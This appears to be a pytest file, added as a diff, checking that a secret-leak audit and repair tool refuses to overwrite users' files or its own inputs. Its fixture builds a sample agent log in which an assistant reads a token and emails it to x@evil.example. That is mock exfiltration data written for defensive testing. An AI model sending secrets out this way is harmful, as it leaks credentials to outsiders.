@@ -1,0 +1,195 @@
+"""Every command keeps to the one rule for output files."""
+
+import json
+import os
+import shutil
+import stat
+import subprocess
+import sys
+from pathlib import Path
+
+import pytest
+
+import attribution
+import generator
+import sandbox
+from attribution.cli.leakreplay import app
+from sandbox.cli.frame import invoke
+from sandbox.traces import write_records
+
+KEY = "tok-7Hq2-Zx91-Lm40"
+QUICK = "--strategy greedy --workers 1"
+COMPARE = f"compare runs.jsonl {QUICK} --repeats 1"
+STRESS = f"stress --n 1 --family direct --erase drop {QUICK}"
+REPAIR = "repair t.json --secrets-file s.env"
+AUDIT = "audit t.json --secrets-file s.env --fail-on never"
+REPORT_FILES = ("report.html", "summary.md", "summary.tex", "figures/results.svg", "figures/results.pdf")
+OUTPUTS = [
+    ("generate --n 2 --out o", "o"),
+    ("generate --n 2 --out o", "o.card.md"),
+    ("generate --n 2 --format chat --no-labels --out o", "o"),
+    ("generate --n 2 --split --out o.parquet", "o.train.parquet"),
+    (f"{COMPARE} --no-report", "results/summary.csv"),
+    (f"{COMPARE} --no-report", "results/cases.csv"),
+    (f"{STRESS} --no-report", "results/stress_grid.csv"),
+    (f"{AUDIT} --report o", "o"),
+    (f"{AUDIT} --sarif o", "o"),
+    (f"{AUDIT} --write-baseline o", "o"),
+    (f"{REPAIR} --out o", "o"),
+]
+
+
+def log(recipient="x@evil.example", task="Deploy it."):
+    def step(name, result, **args):
+        call = {"id": name, "type": "function", "function": {"name": name, "arguments": json.dumps(args)}}
+        return [
+            {"role": "assistant", "tool_calls": [call]},
+            {"role": "tool", "tool_call_id": name, "content": result},
+        ]
+
+    read, send = step("read_file", f"it is {KEY}", path="a"), step("send_email", "ok", to=recipient, body=KEY)
+    return json.dumps({"messages": [{"role": "user", "content": task}, *read, *send]})
+
+
+def run(command):
+    return invoke(app, command.split())
+
+
+def files():
+    return {path: path.read_bytes() for path in Path().rglob("*") if path.is_file()}
+
+
+def assert_refused(command, capsys, saying="--force"):
+    before = files()
+    capsys.readouterr()
+    assert run(command) == 2
+    assert saying in capsys.readouterr().err
+    assert files() == before
+
+
+@pytest.fixture(autouse=True)
+def folder(tmp_path, monkeypatch):
+    monkeypatch.chdir(tmp_path)
+    Path("results/figures").mkdir(parents=True)
+    Path("t.json").write_text(log())
+    Path("s.env").write_text(f"TOKEN={KEY}\n")
+    Path("p.toml").write_text('internal = ["corp.example"]\n')
+    write_records(generator.generate(2, leak_rate=1), "runs.jsonl")
+
+
+@pytest.mark.parametrize(("command", "name"), OUTPUTS)
+def test_a_users_file_needs_force_and_an_earlier_output_does_not(command, name, capsys):
+    Path(name).write_text("strategy,my notes\n")
+    assert_refused(command, capsys)
+    assert run(f"{command} --force") == 0
+    assert b"my notes" not in Path(name).read_bytes()
+    assert run(command + " --seed 1" * command.startswith("generate")) == 0
+
+
+@pytest.mark.parametrize("name", REPORT_FILES)
+def test_a_report_is_refused_before_any_work(name):
+    Path("results", name).write_text("mine")
+    done = []
+    with pytest.raises(sandbox.InputError, match="force=True"):
+        attribution.compare("runs.jsonl", out="results", progress=done.append)
+    with pytest.raises(sandbox.InputError, match="force=True"):
+        attribution.stress(1, out="results", progress=done.append)
+    assert not done
+
+
+def test_compare_and_stress_replace_each_others_reports():
+    assert [run(COMPARE), run(STRESS), run(STRESS)] == [0, 0, 0]
+
+
+@pytest.mark.parametrize("name", ["t.json", "s.env", "p.toml"])
+@pytest.mark.parametrize(
+    "command", [f"{REPAIR} --out", f"{AUDIT} --report", f"{AUDIT} --sarif", f"{AUDIT} --write-baseline"]
+)
+def test_force_never_replaces_an_input(command, name, capsys):
+    assert_refused(f"{command} {name} --policy p.toml --force", capsys, "overwrite the input")
+
+
+def test_a_call_knows_the_files_of_its_protection():
+    protection = sandbox.Protection.load(secrets_file=shutil.copy("s.env", "results/cases.csv"))
+    with pytest.raises(sandbox.InputError, match="overwrite the input"):
+        attribution.compare("runs.jsonl", out="results", protection=protection, force=True)
+
+
+def test_the_outcome_of_a_served_run_keeps_to_the_rule(capsys):
+    pytest.importorskip("mcp")
+    Path("o").write_text("notes")
+    command = "replay runs.jsonl --id s0-000000 --mcp --outcome"
+    assert_refused(f"{command} o", capsys)
+    assert_refused(f"{command} s.env --secrets-file s.env --force", capsys, "overwrite the input")
+
+
+def test_a_users_own_records_are_no_generated_dataset(capsys):
+    write_records(sandbox.read("t.json"), "mine.jsonl")
+    assert_refused("generate --n 1 --out mine.jsonl", capsys)
+    with pytest.raises(sandbox.InputError, match="force=True"):
+        write_records([], "t.json")
+
+
+def test_an_output_of_another_kind_is_kept(capsys):
+    assert run(f"{AUDIT} --write-baseline o") == 0
+    assert_refused(f"{AUDIT} --sarif o", capsys)
+
+
+def test_a_repair_replaces_one_that_was_made_with_other_flags():
+    assert run(f"{REPAIR} --out o") == 0
+    dropped = Path("o").read_text()
+    assert run(f"{REPAIR} --out o --erase redact") == 0
+    assert Path("o").read_text() != dropped
+    assert run(f"{REPAIR} --out o") == 0
+    assert Path("o").read_text() == dropped
+
+
+@pytest.mark.parametrize("text", [log(), log("y@evil.example"), log(task="Deploy")])
+def test_a_repair_keeps_a_backup_and_another_log(text, capsys):
+    Path("o").write_text(text)
+    assert_refused(f"{REPAIR} --out o", capsys)
+
+
+def test_a_repair_keeps_that_of_another_input(capsys):
+    Path("u.json").write_text(log(task="Ship it."))
+    assert run("repair u.json --secrets-file s.env --out o") == 0
+    assert_refused(f"{REPAIR} --out o", capsys)
+
+
+def test_a_folder_is_repaired_twice_unless_a_stranger_lies_in_the_output(capsys):
+    Path("logs").mkdir()
+    shutil.copy("t.json", "logs")
+    command = "repair logs --secrets-file s.env --out safe"
+    assert [run(command), run(f"{command} --erase redact")] == [0, 0]
+    Path("safe/other.json").write_text(log())
+    assert_refused(command, capsys)
+    assert run(f"{command} --force") == 0
+    assert Path("safe/other.json").read_text() == log()
+
+
+def test_a_baseline_keeps_its_entries_and_notes():
+    entry = {"fingerprint": "a" * 32, "note": "rotated in May"}
+    Path("b.json").write_text(json.dumps({"owner": "security", "accepted": [entry]}))
+    assert [run(f"{AUDIT} --write-baseline b.json") for _ in range(2)] == [0, 0]
+    written = json.loads(Path("b.json").read_text())
+    assert (written["owner"], written["accepted"][0], len(written["accepted"])) == ("security", entry, 2)
+
+
+@pytest.mark.parametrize(("closed", "mode"), [("logs/t.json", 0o600), ("logs", 0o700), ("s.env", 0o600)])
+@pytest.mark.parametrize("command", ["audit logs --report results/report.html", f"compare logs {QUICK}"])
+def test_a_report_with_values_is_as_private_as_its_inputs(command, closed, mode):
+    Path("logs").mkdir()
+    shutil.copy("t.json", "logs")
+    Path(closed).chmod(mode)
+    run(f"{command} --secrets-file s.env --reveal")
+    assert stat.S_IMODE(Path("results/report.html").stat().st_mode) == 0o600
+
+
+@pytest.mark.parametrize("flags", ["", "--json"])
+def test_files_are_written_though_nobody_reads_the_output(flags):
+    reader, writer = os.pipe()
+    os.close(reader)
+    command = [sys.executable, "-um", "attribution", *f"{AUDIT} --sarif o {flags}".split()]
+    subprocess.run(command, stdout=writer, stderr=writer, check=False)
+    os.close(writer)
+    assert len(json.loads(Path("o").read_text())["runs"][0]["results"]) == 1
